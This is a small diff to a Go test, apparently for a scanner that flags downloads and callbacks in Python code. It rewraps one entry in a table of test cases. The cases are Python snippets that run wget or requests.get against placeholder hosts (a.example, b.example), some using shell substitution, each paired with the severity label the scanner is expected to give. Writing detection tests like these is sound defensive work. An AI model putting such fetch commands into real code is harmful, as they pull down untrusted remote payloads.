@@ -32,7 +32,8 @@ func TestARunIsSummedUp(t *testing.T) {
 			"critical [download persistence] [http://a.example/x]"},
 		{"os.system('wget http://a.example/v.$ARCH')", "critical [download] [a.example]"},
 		{"os.system('f=v.$(nosuchtool); wget http://a.example/$f')", "critical [download] [a.example]"},
-		{"os.system('wget http://a.example/v.{arch} http://b.example/%s')", "critical [download] [a.example b.example]"},
+		{"os.system('wget http://a.example/v.{arch} http://b.example/%s')",
+			"critical [download] [a.example b.example]"},
 		{`os.system('[ -z "$A" ] && wget $OPTS http://a.example/${B:-x}')`, "critical [download] [http://a.example/x]"},
 		{"requests.get(f'http://a.example/{scipy.f()}')", "high [callback] [a.example]"},
 	} {
